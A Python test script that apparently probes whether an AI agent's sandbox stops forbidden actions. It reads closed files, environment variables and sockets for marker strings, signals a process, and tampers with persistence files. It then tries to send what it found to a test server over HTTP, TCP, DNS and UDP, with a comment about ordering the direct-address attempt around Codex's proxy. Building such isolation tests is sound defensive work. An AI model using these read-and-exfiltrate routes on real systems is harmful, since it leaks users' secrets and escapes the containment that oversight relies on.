"""Tries what a sandbox must stop: `probe.py ROLE`, with the targets in $NOTES/targets.json.

It prints all that it could read, saves that in the worktree and sends it to the test's server.
$NOTES/ROLE gets a line for each attempt that worked.
"""

import http.client
import json
import os
import re
import signal
import socket
import sys
from collections.abc import Callable
from contextlib import suppress
from functools import partial
from pathlib import Path
from urllib.parse import urlsplit

SERVER = "192.0.2.1"
MARKER = re.compile(r"marker-[a-z0-9-]+")


def read(path: str) -> str:
    return Path(path).read_text(errors="replace")


def read_socket(address: str) -> str:
    with socket.socket(socket.AF_UNIX) as stream:
        stream.settimeout(10)
        stream.connect(address)
        return stream.recv(100).decode()


def append(path: str) -> None:
    Path(path).parent.mkdir(parents=True, exist_ok=True)
    with Path(path).open("a") as file:
        file.write("\n# left behind\n")


def replace(path: str) -> None:
    Path(path + ".new").write_text("\n# left behind\n")
    Path(path + ".new").rename(path)


def by_http(host: str, text: str) -> None:
    proxy = urlsplit(os.environ.get("http_proxy", f"http://{host}"))
    connection = http.client.HTTPConnection(proxy.netloc, timeout=60)
    connection.request("GET", f"http://{host}/{text}")
    if connection.getresponse().status != 200:
        raise ConnectionRefusedError


def by_tcp(text: str) -> None:
    with socket.create_connection((SERVER, 80), timeout=60) as stream:
        stream.sendall(f"{text}\r\n\r\n".encode())
        stream.recv(100)


def by_udp(port: int, text: str) -> None:
    with socket.socket(type=socket.SOCK_DGRAM) as datagrams:
        datagrams.sendto(text.encode(), (SERVER, port))


def main() -> None:
    role, notes = sys.argv[1], Path(os.environ["NOTES"])
    targets = json.loads((notes / "targets.json").read_text())
    report = (notes / role).open("w", buffering=1)

    sources: dict[str, Callable[[], str]] = {"environment": lambda: "\n".join(os.environ.values())}
    for path in targets["closed"]:
        if path not in targets["open"].get(role, []):
            sources[path] = partial(read, path)
            by_home = path.replace(targets["home"], os.environ["HOME"], 1)
            sources[by_home] = partial(read, by_home)
    for address in targets["sockets"]:
        sources[address] = partial(read_socket, address)
    found: list[str] = []
    for name, source in sources.items():
        with suppress(OSError):
            if markers := MARKER.findall(source()):
                found += markers
                print("read", name, file=report)
    print(*found)
    Path(f"found-by-{role}.txt").write_text("\n".join(found))

    with suppress(OSError):
        os.kill(targets["process"], signal.SIGCONT)
        print("signalled", file=report)

    for path in targets["lasting"]:
        for spelling in {os.path.expandvars(path), path.replace("$HOME", targets["home"])}:
            for change in (append, replace):
                with suppress(OSError):
                    if spelling.startswith("/"):
                        change(spelling)

    sent = f"marker-sent-by-{role}"
    routes: dict[str, Callable[[], object]] = {
        "the open host": partial(by_http, "open.test", role),
        "a name": partial(by_http, "closed.test", "-".join([f"{sent}-name", *found[:20]])),
        "tcp": partial(by_tcp, f"{sent}-tcp"),
        "dns": partial(socket.gethostbyname, f"{sent}-dns.test"),
    }
    for name, route in routes.items():
        with suppress(OSError):
            route()
            print("reached", name, file=report)
    for port in (53, 9999):
        with suppress(OSError):
            by_udp(port, f"{sent}-udp-{port}")
    print("finished", file=report)
    # Last, because Codex ends a command that names an address to its proxy.
    with suppress(OSError):
        by_http(SERVER, f"{sent}-address")


if __name__ == "__main__":
    main()
